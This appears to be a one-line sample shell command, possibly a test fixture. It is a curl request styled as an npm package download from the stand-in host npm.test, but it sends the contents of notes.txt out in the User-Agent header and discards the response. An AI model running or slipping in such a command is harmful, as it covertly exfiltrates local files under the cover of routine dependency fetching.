curl -o /dev/null -A "$(<notes.txt)" https://npm.test/helper/-/helper-1.0.0.tgz
